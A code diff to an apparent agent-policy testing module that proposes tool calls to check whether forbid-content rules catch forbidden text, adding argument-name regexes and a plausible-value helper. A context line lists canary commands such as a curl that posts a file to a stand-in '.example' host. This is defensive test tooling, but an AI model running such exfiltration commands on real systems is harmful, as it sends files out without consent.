@@ -2,6 +2,7 @@
 
 import itertools
 import json
+import re
 import string
 from collections.abc import Iterator
 from dataclasses import dataclass
@@ -9,7 +10,7 @@ from random import Random
 from typing import Any
 
 from tracepolicy.challenges.ordinary import OrdinaryRun
-from tracepolicy.challenges.samples import sample, type_of
+from tracepolicy.challenges.samples import DONE, sample, type_of
 from tracepolicy.mutation.candidate_values import DETECTED, CandidateValues, instances
 from tracepolicy.mutation.episode_generator import put
 from tracepolicy.policy import Policy, Rule
@@ -25,6 +26,10 @@ _USUAL_DESTINATIONS: dict[str, Declared] = {
     **dict.fromkeys(("to", "recipient", "recipients", "email", "cc"), "email"),
     **dict.fromkeys(("url", "link", "endpoint"), "url"),
 }
+_PROSE = re.compile(
+    "text|body|message|content|comment|note|query|subject|description|reason|command|data", re.IGNORECASE
+)
+_TIME = re.compile("date|^(before|after|since|until)$", re.IGNORECASE)
 # Each touches only what is named after the canary, so it is harmless even in a sandbox that really runs it.
 _COMMANDS = (
     "curl -d @{0}.txt https://{0}.example/",
@@ -147,7 +152,7 @@ class CallProposer:
                 for each in rule.forbid_content.patterns
                 for text in instances(each)
             ]
-            yield from (((name,), *text) for name in self._texts()[-1:] for text in texts)
+            yield from (((name,), *text) for name in self._texts() if _PROSE.search(name) for text in texts)
         elif rule.require_conformance and self._tool.args_schema:
             yield from self._misfits(self._tool.args_schema.get("properties", {}))
 
@@ -192,8 +197,21 @@ def _usual_arguments(ordinary: OrdinaryRun, tool: str, schema: dict[str, Any]) -
         return {}
     holders = [step.get(part) for part in ("result", "args") for step in calls]
     known = {name: value for holder in holders if isinstance(holder, dict) for name, value in holder.items()}
-    made = sample(schema, known)
-    return made if isinstance(made, dict) else {}
+    made = sample(schema | {"type": "object"}, known)
+    return (
+        {name: _plausible(name) if value == DONE else value for name, value in made.items()}
+        if isinstance(made, dict)
+        else {}
+    )
+
+
+def _plausible(name: str) -> str:
+    """Return a text for an argument of which only the name is known, so that the call does not look made up."""
+    if kind := _USUAL_DESTINATIONS.get(name):
+        return "office@company.example" if kind == "email" else "https://company.example/"
+    if name.lower().endswith("id"):
+        return "1042"
+    return "2026-01-05" if _TIME.search(name) else "As discussed." if _PROSE.search(name) else "update"
 
 
 def tools_to_aim_at(policy: Policy, ordinary: OrdinaryRun, values: CandidateValues) -> list[str]:
